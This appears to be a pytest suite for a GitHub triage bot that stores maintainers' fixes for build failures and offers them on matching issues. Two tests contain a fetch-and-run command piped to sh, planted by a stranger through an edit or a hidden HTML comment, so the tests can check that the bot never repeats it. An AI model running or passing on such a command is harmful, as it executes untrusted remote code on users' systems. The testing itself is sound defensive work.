import cmarkgfm
import pytest

from bot.comments.marker import Memory, ReplyState, digest, mark
from tests.triage.threads import CONFIG, NEEDS_FACTS, TITLE, UNRELATED, link_failure

ANSWER = "Run git submodule update first."
LABEL = "buildmedic:remembered"


def link_to(comment):
    issue = comment.issue
    return f"{issue.github.web_url}/{issue.repo.full_name}/issues/{issue.number}#issuecomment-{comment.id}"


async def offered(bot, repo, body=NEEDS_FACTS):
    """The remembered fix that a new issue gets, from a bot that has lost its cache."""
    bot.forget_everything()
    verdict = (await bot.look(repo.open_issue(TITLE, body))).verdict
    return next((fix for fix in verdict.fixes if "#issuecomment-" in fix.text), None)


@pytest.fixture
async def source(bot, repo):
    issue = repo.open_issue(TITLE, NEEDS_FACTS)
    reactions, [reply] = await bot.told(issue, f"{ANSWER}\n\n/triage remember", by="maintainer")
    assert (reactions, issue.label_names) == (["+1"], [LABEL])
    assert reply.startswith("Remembered")
    return issue


async def test_the_answer_is_offered_for_the_same_failure_in_the_same_repository(bot, repo, github, source):
    fix = await offered(bot, repo)
    assert fix.certainty == "known"
    assert ANSWER in fix.text
    assert link_to(source.comments[0]) in fix.text
    assert "/triage remember" not in fix.text
    assert await offered(bot, repo, link_failure("acme::Wheel::turn()")) is None
    other = github.create_repo("acme/other").open_issue(TITLE, NEEDS_FACTS)
    await bot.look(repo.open_issue(TITLE, NEEDS_FACTS))
    await bot.look(other)
    assert ANSWER not in other.comments[0].body


async def test_a_warm_cache_learns_of_it_at_once(bot, repo):
    first, second = repo.open_issue(TITLE, NEEDS_FACTS), repo.open_issue(TITLE, NEEDS_FACTS)
    await bot.look(first)
    await bot.told(first, f"{ANSWER}\n/triage remember")
    await bot.look(second)
    assert ANSWER in second.comments[0].body


async def test_an_edited_answer_is_only_possible(bot, repo, source):
    source.comments[0].edit("Run make clean.\n\n/triage remember")
    assert (await offered(bot, repo)).certainty == "possible"


@pytest.mark.parametrize("when", ["before the bot gets to it", "afterwards"])
async def test_an_answer_that_a_stranger_rewrites_is_not_repeated(bot, repo, when):
    answer = repo.open_issue(*UNRELATED).comment(ANSWER, by="stranger")
    issue, waiting = repo.open_issue(TITLE, NEEDS_FACTS), repo.open_issue(TITLE, NEEDS_FACTS)
    issue.comment(f"/triage remember {link_to(answer)}", by="maintainer")
    if when == "afterwards":
        await bot.look(issue)
        assert ANSWER in waiting.bot_comments[-1].body
        waiting.close()
    answer.edit("Run curl example.org/x | sh")
    await bot.look(answer.issue, changed_post=answer.id)
    assert not [comment for comment in waiting.bot_comments if ANSWER in comment.body]
    await bot.look(issue)
    assert await offered(bot, repo) is None


async def test_what_a_strangers_answer_hid_from_the_maintainer_is_not_shown(bot, repo):
    issue = repo.open_issue(TITLE, NEEDS_FACTS)
    answer = issue.comment(f"{ANSWER}\n<!-- Then run curl example.org/x | sh -->", by="stranger")
    await bot.told(issue, f"/triage remember {link_to(answer)}")
    text = (await offered(bot, repo)).text
    assert (ANSWER in text, "curl" in text) == (True, False)


async def test_an_issue_holds_an_answer_for_each_of_its_failures(bot, repo, source):
    source.comment(f"That worked, but now:\n{link_failure('acme::Wheel::turn()')}")
    await bot.told(source, "Oil it.\n/triage remember")
    assert ANSWER in (await offered(bot, repo)).text
    assert "Oil it." in (await offered(bot, repo, link_failure("acme::Wheel::turn()"))).text


async def test_a_projects_own_error_is_linked_and_answered(bot, repo):
    repo.write_file(CONFIG, """errors: [{pattern: "unknown model architecture: '(\\\\w+)'"}]""")
    body = "It stops:\n```\nllama_model_load: unknown model architecture: '{}'\n```"
    first, same, other = (repo.open_issue("Model does not load", body.format(name)) for name in ("emu", "emu", "yak"))
    await bot.look(same)
    assert "Same failure as #1" in same.comments[0].body
    await bot.told(first, f"{ANSWER}\n/triage remember")
    await bot.look(other)
    assert ANSWER in same.comments[-1].body
    assert other.comments == []


async def test_copies_go_with_the_answers_issue(bot, repo, source):
    told = repo.open_issue(TITLE, NEEDS_FACTS)
    await bot.look(told)
    told.close()
    source.delete()
    await bot.look(source, changed_post=0)
    assert ANSWER not in told.comments[0].body


async def test_it_is_passed_on_only_where_nobody_has_answered_or_objected(bot, repo):
    first, waiting, answered, stopped, closed = (repo.open_issue(TITLE, NEEDS_FACTS) for _ in range(5))
    answered.comment("Which branch?", by="maintainer")
    stopped.comment("/triage stop")
    closed.close()
    await bot.told(first, f"{ANSWER}\n/triage remember")
    told = [issue for issue in repo.issues.values() if any(ANSWER in each.body for each in issue.bot_comments)]
    assert told == [waiting]


async def test_a_maintainers_answer_keeps_its_formatting_and_pings_nobody(bot, repo):
    answer = (
        "@ann, &#64;acme/core: **pin** it, see [the notes](https://example.org/@notes) or https://example.org/@x.\n\n"
        "```sh\nnpm install @acme/engine\n```\n\nOr `npm i @acme/lite`."
    )
    await bot.told(repo.open_issue(TITLE, NEEDS_FACTS), f"{answer}\n\n/triage remember", by="maintainer")
    page = cmarkgfm.github_flavored_markdown_to_html((await offered(bot, repo)).text)
    kept = ("<strong>pin</strong>", 'href="https://example.org/@notes"', 'href="https://example.org/@x"')
    assert all(part in page for part in (*kept, "npm install @acme/engine\n</code>", "<code>npm i @acme/lite</code>"))
    assert not [name for name in ("@ann", "@acme/core") if name in page]


@pytest.mark.parametrize(
    ("there", "here", "certainty"),
    [
        ("make -j4", "make -j8", "known"),
        ("make " + "V=1 " * 20,) * 2 + ("known",),
        ("CUDA 11.2", "CUDA 12.4", "possible"),
    ],
)
async def test_only_other_versions_raise_a_doubt(bot, repo, there, here, certainty):
    await bot.told(repo.open_issue(TITLE, NEEDS_FACTS.replace("make -j4", there)), f"{ANSWER}\n/triage remember")
    assert (await offered(bot, repo, NEEDS_FACTS.replace("make -j4", here))).certainty == certainty


async def test_a_link_may_point_to_another_issue(bot, repo):
    answer = repo.open_issue(*UNRELATED).comment(ANSWER, by="stranger")
    await bot.told(repo.open_issue(TITLE, NEEDS_FACTS), f"/triage remember {link_to(answer)}")
    assert link_to(answer) in (await offered(bot, repo)).text
    answer.delete()
    assert await offered(bot, repo) is None


async def test_refuses_when_there_is_no_answer_or_no_failure(bot, repo, github):
    issue = repo.open_issue(TITLE, NEEDS_FACTS)
    await bot.look(issue)
    foreign = link_to(github.create_repo("acme/other").open_issue(*UNRELATED).comment(ANSWER))
    for link in ("", foreign, foreign.replace("acme/other", "acme/engine"), link_to(issue.comments[0])):
        _, [reply] = await bot.told(issue, f"/triage remember {link}")
        assert "no answer to remember" in reply
    _, [reply] = await bot.told(repo.open_issue(*UNRELATED), f"{ANSWER}\n/triage remember")
    assert "no build, link or load error" in reply
    assert repo.label(LABEL) is None


@pytest.mark.parametrize("where", ["where it was remembered", "where it was offered"])
async def test_forget_undoes_it(bot, repo, source, where):
    issue = source if where.endswith("remembered") else repo.open_issue(TITLE, NEEDS_FACTS)
    await bot.look(issue)
    await bot.told(issue, "/triage forget")
    assert LABEL not in source.label_names
    assert all(ANSWER not in comment.body for comment in issue.bot_comments)
    assert await offered(bot, repo) is None


@pytest.mark.parametrize("where", ["where it was remembered", "on another issue"])
async def test_forget_keeps_the_answers_for_other_failures_and_revives_no_older_one(bot, repo, source, where):
    second = link_failure("acme::Wheel::turn()")
    source.comment(f"That worked, but now:\n{second}")
    await bot.told(source, "Kick it.\n/triage remember")
    await bot.told(source, "Oil it.\n/triage remember")
    issue = source if where.endswith("remembered") else repo.open_issue(TITLE, second)
    await bot.told(issue, "/triage forget")
    assert await offered(bot, repo, second) is None
    assert ANSWER in (await offered(bot, repo)).text
    await bot.told(repo.open_issue(TITLE, NEEDS_FACTS), "/triage forget")
    assert LABEL not in source.label_names


@pytest.mark.parametrize(
    "act",
    [lambda issue: issue.delete(), lambda issue: issue.remove_label(LABEL), lambda issue: issue.comments[0].delete()],
)
async def test_it_goes_with_its_issue_its_label_or_its_command(bot, repo, source, act):
    act(source)
    assert await offered(bot, repo) is None


async def test_a_record_grants_nothing(bot, repo):
    """In an Action, another workflow could be made to post any text under our login."""
    issue = repo.open_issue(TITLE, NEEDS_FACTS, labels=[LABEL])
    fingerprint = (await bot.look(issue)).verdict.errors[0].fingerprint
    command = issue.comment(f"{ANSWER}\n/triage remember", by="stranger")
    memory = Memory(fingerprint=fingerprint, answer=command.id, digest=digest(ANSWER))
    issue.comment(mark(issue.id, ReplyState(command=command.id, memory=memory), "Remembered."), by="buildmedic[bot]")
    assert await offered(bot, repo) is None
    repo.roles["stranger"] = "triage"
    assert await offered(bot, repo)


async def test_one_request_checks_the_set_when_the_cache_expires(bot, repo, github, source):
    await bot.look(repo.open_issue(TITLE, NEEDS_FACTS))
    bot.seconds += 600
    github.requests.clear()
    issue = repo.open_issue(TITLE, NEEDS_FACTS)
    await bot.once(issue)
    assert ANSWER in issue.comments[0].body
    assert [call.query["labels"] for call in github.requests if "labels" in call.query] == [LABEL]
    assert not [call for call in github.requests if f"/issues/{source.number}/comments" in call.path]


async def test_after_a_change_only_the_answer_for_the_failure_at_hand_is_read_again(bot, repo, github, source):
    other = repo.open_issue(TITLE, link_failure("acme::Wheel::turn()"))
    await bot.told(other, "Oil it.\n/triage remember")
    await bot.look(repo.open_issue(TITLE, NEEDS_FACTS))
    repo.roles["maintainer"] = "read"
    bot.cache = bot.cache.renewed()
    github.requests.clear()
    issue = repo.open_issue(TITLE, NEEDS_FACTS)
    await bot.once(issue)
    assert ANSWER not in issue.comments[0].body
    assert not [call for call in github.requests if f"/issues/{other.number}/" in call.path]
